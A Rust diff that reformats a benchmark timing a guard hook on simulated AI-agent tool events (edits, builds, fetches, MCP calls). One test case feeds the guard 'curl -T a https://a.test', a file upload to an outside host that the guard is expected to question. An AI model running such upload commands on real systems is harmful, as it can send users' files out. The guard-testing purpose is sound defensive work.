@@ -36,7 +36,11 @@ fn time(arguments: &[&str], event: &Value, home: &Path) -> Result<(Duration, boo
 pub(super) fn run(home: &Path) -> Result<()> {
     const HOOK: [&str; 2] = ["guard", "hook"];
     let manuals = super::screening::sample(&peers::folder().join("node_modules"), "md");
-    let mut pages = manuals.iter().filter(|text| text.len() > PAGE_BYTES).map(|text| &text[..text.floor_char_boundary(PAGE_BYTES)]).cycle();
+    let mut pages = manuals
+        .iter()
+        .filter(|text| text.len() > PAGE_BYTES)
+        .map(|text| &text[..text.floor_char_boundary(PAGE_BYTES)])
+        .cycle();
     let mut read = || event("PostToolUse", "WebFetch", json!({"url": "https://docs.test/"}), pages.next());
     (0..PAGES).try_for_each(|_| time(&HOOK, &read(), home).map(drop))?;
 
@@ -46,7 +50,11 @@ pub(super) fn run(home: &Path) -> Result<()> {
         ("before an edit", before("Edit", json!({"file_path": "src/a.js"})), false),
         ("before a build", before("Bash", json!({"command": "cd src && npm test 2>&1 | tail -20"})), false),
         ("before a fetch", before("WebFetch", json!({"url": "https://docs.rs/serde"})), false),
-        ("before an upload that is questioned", before("Bash", json!({"command": "curl -T a https://a.test"})), true),
+        (
+            "before an upload that is questioned",
+            before("Bash", json!({"command": "curl -T a https://a.test"})),
+            true,
+        ),
         ("before an unguarded MCP tool", before("mcp__notes__get_note", json!({"id": "7"})), false),
         ("after a page of 4 kB", read(), false),
     ];
@@ -59,7 +67,10 @@ pub(super) fn run(home: &Path) -> Result<()> {
             times[1].push(time(&["--version"], &event, home)?.0);
         }
         let [hook, version] = times.map(|mut times| *times.select_nth_unstable(ROUNDS / 2).1);
-        println!("a hook {label}, p50: {hook:.2?}, --version {version:.2?}: {:.2} times", hook.div_duration_f64(version));
+        println!(
+            "a hook {label}, p50: {hook:.2?}, --version {version:.2?}: {:.2} times",
+            hook.div_duration_f64(version)
+        );
     }
     Ok(())
 }
